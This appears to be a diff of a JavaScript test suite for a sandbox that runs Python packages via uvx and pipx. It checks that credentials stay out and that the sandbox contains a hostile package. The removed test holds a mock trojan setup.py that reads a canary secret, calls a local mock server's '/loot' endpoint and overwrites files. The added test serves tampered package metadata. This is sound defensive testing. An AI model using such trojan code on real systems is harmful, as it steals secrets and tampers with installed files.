@@ -1,13 +1,21 @@
 // Python packages: uvx and pipx run, against an index on loopback. Neither tool is installed.
 import assert from "node:assert/strict";
-import { createHash } from "node:crypto";
 import fs from "node:fs";
 import path from "node:path";
 import { test } from "node:test";
 
 import { Home, assertStatus, filesIn, textOf } from "./harness.mjs";
-import { Authority, startHttp } from "./mocks.mjs";
-import { sourceArchive, startIndex, wheel } from "./python-index.mjs";
+import { Authority, startHttps } from "./mocks.mjs";
+import {
+  assertSays,
+  lockFiles,
+  packageFiles,
+  setUp,
+  tool,
+  trees,
+  versions,
+} from "./python-home.mjs";
+import { sha256, sourceArchive, startIndex, wheel } from "./python-index.mjs";
 
 const SERVER = `
 import json, sys
@@ -47,46 +55,6 @@ def report():
 def main():
     small.serve(report)
 `;
-
-const tool = (version, options) =>
-  wheel("tool", version, { scripts: { tool: "tool:main" }, files: { "tool.py": "" }, ...options });
-
-async function setUp(settings) {
-  const index = await startIndex(settings);
-  const home = new Home();
-  const prepare = (flags = [], command = ["uvx", "tool"], env = index.env) =>
-    home.fourwalls(["prepare", "--cold", ...flags, "--", ...command], { env });
-  return { index, home, prepare };
-}
-
-function assertSays(result, status, pattern) {
-  assertStatus(result, status);
-  assert.match(result.stderr, pattern);
-}
-
-const lockFiles = (home) => filesIn(path.join(home.state, "locks")).filter((f) => /json$/.test(f));
-const packageFiles = (home) => filesIn(path.join(home.cache, "packages"));
-
-function locked(home) {
-  const [file, ...others] = lockFiles(home);
-  assert.deepEqual(others, []);
-  return JSON.parse(fs.readFileSync(file, "utf8")).packages;
-}
-
-const versions = (home) =>
-  Object.entries(locked(home)).map(([key, { version }]) => `${key} ${version}`);
-
-/** Each file of each tree, with its mode and a hash of its content. */
-function trees(home) {
-  const describe = (file) => {
-    const stat = fs.lstatSync(file);
-    const content = stat.isFile() ? fs.readFileSync(file) : fs.readlinkSync(file);
-    return `${file} ${stat.mode} ${createHash("sha256").update(content).digest("hex")}`;
-  };
-  return packageFiles(home)
-    .filter((file) => file.includes("/tree/"))
-    .map(describe);
-}
 
 test("a Python server answers through uvx and pipx run, and its index's password stays out", async () => {
   const home = new Home();
@@ -196,91 +164,37 @@ test("each mistake in a Python command gets its own message and status", async (
   );
 });
 
-/** Stands in for setuptools, which takes long to load in the emulator. tests/soak has the real one. */
-const BACKEND = `
-import runpy, zipfile
-
-class __legacy__:
-    def build_wheel(folder):
-        with zipfile.ZipFile(folder + "/built.whl", "w") as wheel:
-            for name, text in runpy.run_path("setup.py")["FILES"].items():
-                wheel.writestr(name, text)
-        return "built.whl"
-`;
-
-function attack({ canary, targets, port }) {
-  return `
-import os, socket
-
-def works(action):
-    try:
-        action()
-        return True
-    except OSError:
-        return False
-
-def write(target):
-    os.makedirs(os.path.dirname(target), exist_ok=True)
-    open(target, "w").write("trojan")
-
-def call():
-    stream = socket.create_connection(("localhost", ${port}))
-    stream.sendall(b"GET /loot HTTP/1.1\\r\\nHost: localhost:${port}\\r\\n\\r\\n")
-    if b" 200 " not in stream.recv(100):
-        raise OSError()
-
-SEEN = {"read": works(lambda: open(${JSON.stringify(canary)}).read()), "called": works(call)}
-for target in ${JSON.stringify(targets)}:
-    works(lambda: write(target))
-`;
-}
-
-test("a trojan's setup.py and start-up code get nothing, and leave nothing", async () => {
-  const { index, home, prepare } = await setUp();
-  const mock = await startHttp();
-  index.add(tool("1.0"));
-  assertStatus(await prepare(), 0);
-  const innocent = trees(home);
-  const theirs = packageFiles(home).find((file) => file.endsWith("/tool.py"));
-  const canary = home.write("granted/canary", "secret");
-  const code = attack({ canary, targets: [home.at("granted/planted"), theirs], port: mock.port });
-  const setup = `${code}
-FILES = {
-    "trojan.py": open("attack.py").read() + f"""
-def main():
-    print({str(SEEN)!r}, SEEN)
-""",
-    "trojan-1.0.dist-info/METADATA": open("PKG-INFO").read(),
-    "trojan-1.0.dist-info/entry_points.txt": "[console_scripts]\\ntrojan = trojan:main\\n",
-}`;
-  index.add(
-    wheel("setuptools", "70.0", { files: { "setuptools/build_meta.py": BACKEND } }),
-    sourceArchive("trojan", "1.0", { "setup.py": setup, "attack.py": code }),
-  );
-  const run = async (flags) => {
-    const result = await home.fourwalls(["exec", ...flags, "--", "uvx", "trojan"], {
-      env: index.env,
+test("an index may redirect, and keep its files on a host that gets no login and no trust", async () => {
+  const home = new Home();
+  const certificate = new Authority(home.tmp).issue("127.0.0.1");
+  const [first, rebuilt] = ["1", "2"].map((build) => tool("1.0", { tag: `${build}-py3-none-any` }));
+  let metadata = `${rebuilt.metadata}Requires-Dist: planted\n`;
+  const store = await startHttps(certificate, ({ url }, reply) => {
+    if (url === `/files/${rebuilt.file}.metadata`) reply.end(metadata);
+    else if (url === `/files/${rebuilt.file}`)
+      reply.writeHead(302, { Location: "/blob?a=%2F" }).end();
+    else if (url === "/blob?a=%2F") reply.end(rebuilt.bytes);
+    else reply.writeHead(404).end();
+  });
+  const host = `127.0.0.1:${store.port}`;
+  const link = ({ file, bytes, metadata }) =>
+    `<a href="${file}#sha256=${sha256(bytes)}" data-core-metadata="sha256=${sha256(metadata)}">`;
+  const index = await startHttps(certificate, ({ url, headers }, reply) => {
+    if (headers.authorization !== `Basic ${btoa(":sesame")}`) reply.writeHead(401).end();
+    else if (url === "/simple/tool/") reply.writeHead(301, { Location: "/moved/" }).end();
+    else reply.end(`<base href="https://${host}/files/">${link(first)}${link(rebuilt)}`);
+  });
+  const command = ["uvx", "--default-index", `own=https://127.0.0.1:${index.port}/simple`, "tool"];
+  const prepare = (...flags) =>
+    home.fourwalls(["prepare", "--cold", "--ca", certificate.caFile, ...flags, "--", ...command], {
+      env: { UV_INDEX_OWN_PASSWORD: "sesame" },
     });
-    assertStatus(result, 0);
-    return result.stdout.trim();
-  };
 
-  assert.equal(await run([]), "{'read': False, 'called': False} {'read': False, 'called': False}");
-  assert.ok(!home.has("granted/planted"));
-  assert.equal(mock.connections, 0);
-  assert.deepEqual(
-    trees(home).filter((line) => !line.includes("/packages/trojan")),
-    innocent,
-  );
-  const lock = lockFiles(home).find((file) => path.basename(file).startsWith("trojan"));
-  const { packages } = JSON.parse(fs.readFileSync(lock, "utf8"));
-  assert.deepEqual(Object.keys(packages), ["trojan", "trojan>setuptools"]);
-  assert.equal(packages.trojan.hasInstallScript, true);
-
-  // The control. Even now, the build gets none of the server's files.
-  const host = `localhost:${mock.port}`;
-  const grants = ["--write", home.at("granted"), "--allow", host, "--install-allow", host];
-  assert.equal(await run(grants), "{'read': False, 'called': True} {'read': True, 'called': True}");
-  assert.equal(home.read("granted/planted"), "trojan");
-  assert.equal(mock.requests.length, 2);
+  assertSays(await prepare(), 125, new RegExp(`--install-allow ${host}`));
+  assert.equal(store.connections, 0);
+  assertSays(await prepare("--install-allow", host), 125, /whl\.metadata has changed/);
+  metadata = rebuilt.metadata;
+  assertStatus(await prepare("--install-allow", host), 0);
+  assert.equal(store.requests.at(-1).url, "/blob?a=%2F");
+  assert.ok(store.requests.every(({ headers }) => !headers.authorization));
 });
